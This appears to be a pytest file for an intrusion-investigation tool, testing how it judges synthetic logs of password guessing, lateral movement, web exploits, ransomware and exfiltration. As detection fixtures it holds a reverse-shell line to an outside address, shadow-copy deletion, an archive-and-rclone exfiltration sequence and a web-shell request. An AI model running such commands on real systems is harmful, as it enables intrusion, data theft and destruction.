"""What the team makes of small cases."""

import json

import pytest

from moot.apps.intrusion import Settings, Thresholds
from moot.apps.intrusion._report.words import elsewhere, headline
from tests.intrusion.cases import (
    STRANGER,
    accepted,
    guesses,
    investigated,
    started,
    states,
    sysmon,
    windows,
    write,
)

SERVICE = {"ServiceName": "upd", "ServiceFileName": "cmd /c a.bat", "SubjectUserName": "eve"}


@pytest.fixture
def case(tmp_path):
    async def run(*logs, **options):
        paths = [write(tmp_path / f"{number}.log", lines) for number, lines in enumerate(logs)]
        return await investigated(*paths, **options)

    return run


def network_logon(second, session, address="10.0.0.9"):
    fields = {"LogonType": "3", "TargetUserName": "eve", "TargetLogonId": session}
    return windows("Security", 4624, second, IpAddress=address, **fields)


def request(url, second=0, client=STRANGER):
    return f'{client} - - [11/Mar/2025:12:00:{second:02} +0000] "GET {url} HTTP/1.1" 200 5'


def flow(second, sent=300):
    ends = {"id.orig_h": "10.0.0.5", "id.resp_h": STRANGER, "id.resp_p": 443}
    return json.dumps({"_path": "conn", "ts": 1741694400 + second, "orig_bytes": sent} | ends)


async def test_ordinary_logs_give_no_verdict(case):
    found = await case([accepted()], [started("ipconfig /all")])
    assert (found["verdict"], found["chain"], found["stop_reason"]) == ("unknown", [], "quiescent")
    assert headline(found) == "No sign of an attack"


async def test_a_threat_list_alone_is_not_a_clean_bill_of_health(case):
    assert headline(await case(["203.0.113.1", "203.0.113.2"])) == "No log records were read"


async def test_failed_attempts_are_not_called_a_breach(case):
    found = await case(guesses())
    assert (found["verdict"], found["confidence"]) == ("external_attack", "speculative")
    assert headline(found) == "Attempts from outside, with no sign that they worked"


async def test_a_success_is_found_among_more_guessers_than_are_listed(case):
    crowd = [line for n in range(1, 9) for line in guesses(f"198.51.100.{n}")]
    settings = Settings(thresholds=Thresholds(findings_per_kind=3))
    found = await case(crowd, [accepted("198.51.100.8")], settings=settings)
    (success,) = (item for item in found["evidence"] if item["kind"] == "guess-succeeded")
    assert (success["source"], success["incident"]) == ("198.51.100.8", 1)


@pytest.mark.parametrize(
    ("inside", "verdict"), [((), "external_attack"), (("198.51.100.0/24",), "lateral_movement")]
)
async def test_the_perimeter_decides_who_is_an_outsider(case, inside, verdict):
    found = await case([*guesses(), accepted()], settings=Settings(inside=inside))
    assert found["verdict"] == verdict


@pytest.mark.parametrize(
    ("logon", "verdict"),
    [
        (network_logon(5, "0xabc"), "lateral_movement"),
        (network_logon(590, "0x111"), "lateral_movement"),
        (network_logon(5, "0x111"), "unknown"),
        (network_logon(5, "0xabc", "127.0.0.1"), "unknown"),
    ],
    ids=["same session", "seconds before", "neither", "local"],
)
async def test_a_service_is_tied_to_the_remote_logon_behind_it(case, logon, verdict):
    service = windows("Security", 4697, 600, SubjectLogonId="0xabc", **SERVICE)
    assert (await case([logon], [service]))["verdict"] == verdict


async def test_an_installer_is_not_put_down_to_whoever_was_using_the_server(case):
    path = '"C:\\Program Files\\Vendor\\agent.exe"'
    service = windows("System", 7045, 9, ServiceName="agent", ImagePath=path)
    assert not (await case([network_logon(5, "0x111"), service]))["chain"]


@pytest.mark.parametrize(
    "flows", [[flow(n * 60) for n in range(25)], [flow(0, 90_000_000)]], ids=["updater", "backup"]
)
async def test_a_doubtful_sign_does_not_confirm_itself(case, flows):
    found = await case(flows, [accepted("10.0.0.5", "ada")])
    assert (found["verdict"], len(found["chain"])) == ("unknown", 1)


async def test_one_record_is_one_step_and_one_piece_of_evidence(case):
    found = await case([*guesses(), accepted()])
    assert (len(found["chain"]), len(found["supports"])) == (2, 2)


async def test_an_outside_guesser_may_come_back_hours_later(case):
    found = await case([*guesses(), accepted().replace("T12", "T20")])
    assert states(found)["guessed_password"] == "supported"


async def test_the_caller_is_isolated_when_the_log_names_no_host(case):
    at_once, _ = (await case([flow(0)], [STRANGER]))["advice"]
    assert at_once["steps"][0].startswith("Isolate 10.0.0.5,")


async def test_a_log_among_the_threat_lists_does_not_accuse_its_visitors(tmp_path):
    write(tmp_path / "access.log", [request("/")])
    write(tmp_path / "list.txt", ["203.0.113.1"])
    found = await investigated(tmp_path, intel=[tmp_path])
    assert [each["kind"] for each in found["inputs"]] == ["events", "indicators"]
    assert not found["evidence"]


@pytest.mark.parametrize(
    ("address", "verdict"), [(STRANGER, "external_attack"), ("10.0.0.9", "unknown")]
)
async def test_a_shell_for_an_outside_address_is_an_outsider_s(case, address, verdict):
    assert (await case([started(f"bash -i >& /dev/tcp/{address}/80")]))["verdict"] == verdict


async def test_a_rotated_log_is_counted_as_one(case):
    hours = [[flow(hour * 3600 + n * 300) for n in range(12)] for hour in (2, 1, 0)]
    (beacon,) = (await case(*hours))["evidence"]
    assert (beacon["kind"], beacon["count"]) == ("beacon", 36)
    assert beacon["origin"]["path"].endswith("2.log")
    found = await case([*guesses()[4:], accepted()], guesses()[:4])
    assert states(found)["guessed_password"] == "supported"


async def test_counting_across_files_repeats_nothing(case):
    assert not (await case(guesses()[:3], guesses()[:4]))["evidence"]
    found = await case(guesses()[:6], guesses()[6:])
    assert [item["count"] for item in found["evidence"] if item["alert"]] == [6]


async def test_a_remote_tool_used_locally_is_refuted(case):
    share = {"ShareName": "\\\\*\\ADMIN$", "IpAddress": "127.0.0.1", "SubjectUserName": "eve"}
    tool = sysmon(17, PipeName="\\PSEXESVC")
    assert (await case([tool]))["verdict"] == "lateral_movement"
    found = await case([tool, windows("Security", 5140, **share)])
    assert found["verdict"] == "unknown"
    assert [len(each["refutes"]) for each in found["hypotheses"]] == [0, 1]


async def test_a_hash_and_an_account_are_followed_to_other_hosts(case):
    program = {"Hashes": "SHA256=" + "ab" * 32, "CommandLine": "a.exe"}
    first = [
        sysmon(1, Image="C:\\Users\\Public\\a.exe", **program),
        windows("Security", 4720, 5, SubjectUserName="eve", TargetUserName="helper"),
    ]
    second = [
        sysmon(1, 60, host="ws2", Image="D:\\tools\\b.exe", **program),
        windows("Security", 4624, 90, host="ws3", LogonType="2", TargetUserName="Helper"),
    ]
    found = await case(first, second)
    reached = {item["kind"]: item["host"] for item in found["evidence"] if item["incident"] == 1}
    assert (reached["same-program"], reached["suspect-account-used"]) == ("ws2", "ws3")


async def test_repeats_of_one_alert_are_not_a_majority(case):
    again = [started("wmic /node:ws2 process call create a", n, host=f"ws{n}") for n in range(12)]
    found = await case([*again, started("cmd /c dir", 20, parent="w3wp", host="ws1")])
    assert [len(rival["supports"]) for rival in found["rivals"]] == [1, 1]
    assert found["resolution"] == "kept_both"


async def test_strangers_to_each_other_are_not_one_chain(case):
    other = [*guesses("203.0.113.5", "ada", "mail"), accepted("203.0.113.5", "ada", host="mail")]
    found = await case([*guesses(), accepted()], other)
    chains = [found["chain"], *found["unrelated"]]
    assert [len({step["summary"].partition(":")[0] for step in steps}) for steps in chains] == [
        1,
        1,
    ]
    assert elsewhere(found) == "Also look at 1 unrelated grave incident."


async def test_a_web_request_is_tied_to_the_shell_that_the_server_started(case):
    requests = [request("/a.php?c=whoami"), request("/?q=<script>", client="203.0.113.5")]
    found = await case(requests, [started("cmd /c whoami", 1, parent="w3wp")])
    assert [step["stage"] for step in found["chain"]] == ["initial-access"] * 2
    assert (len(found["unrelated"]), states(found)["web_exploit"]) == (1, "supported")


@pytest.mark.parametrize(
    ("lines", "verdict", "escalated"),
    [
        ([started("vssadmin delete shadows /all")], "ransomware_suspected", False),
        (
            [sysmon(11, TargetFilename=f"C:\\{n}\\DECRYPT.txt") for n in range(3)],
            "ransomware_detected",
            True,
        ),
        ([started("rar a -hpX a.rar D:\\hr")], "data_exfiltration_suspected", False),
        (
            [started("rar a -hpX a.rar D:\\hr"), started("rclone copy a.rar x:y", 9)],
            "data_exfiltration_confirmed",
            True,
        ),
    ],
)
async def test_impact_is_judged_apart_and_the_gravest_goes_to_a_human(
    case, lines, verdict, escalated
):
    found = await case(lines)
    assert found["verdict"] == "unknown"
    assert [rival["verdict"] for rival in found["impact"]["rivals"]] == [verdict]
    assert (found["impact"]["resolution"] == "escalated") is escalated
    assert (found["stop_reason"] == "needs_human") is escalated


async def test_a_sigma_match_names_its_author(case, tmp_path, monkeypatch):
    monkeypatch.setenv("XDG_CACHE_HOME", str(tmp_path / "cache"))
    rule = """
title: Odd program
author: A. Writer
level: high
tags: [attack.stealth]
logsource: {product: windows, category: process_creation}
detection: {it: {CommandLine|contains: odd}, condition: it}
"""
    (tmp_path / "rules").mkdir()
    (tmp_path / "rules" / "odd.yml").write_text(rule)
    (tmp_path / "rules" / "broken.yml").write_text("title: [")
    found = await case([started("tool odd")], settings=Settings(rules=(str(tmp_path / "rules"),)))
    (item,) = found["evidence"]
    assert (item["rules"][0]["author"], item["tactics"]) == ("A. Writer", ["defense-evasion"])
    assert (found["rules"]["used"], len(found["rules"]["unusable"])) == (1, 1)


@pytest.mark.parametrize(
    ("folder", "tactic", "verdict"),
    [
        ("d086", "command-and-control", "external_attack"),
        ("d106", "lateral-movement", "lateral_movement"),
        ("d146", "credential-access", "external_attack"),
        ("d003", "credential-access", "unknown"),
    ],
)
async def test_public_attacks(shared_data, folder, tactic, verdict):
    found = await investigated(shared_data / "logs" / "cases" / folder)
    assert tactic in {step["stage"] for step in found["chain"]}
    assert found["verdict"] == verdict


async def test_a_public_site_with_ordinary_visitors(shared_data):
    found = await investigated(shared_data / "logs" / "cases" / "d108")
    assert (found["inputs"][0]["records"], found["verdict"]) == (5000, "unknown")
    assert not found["chain"]
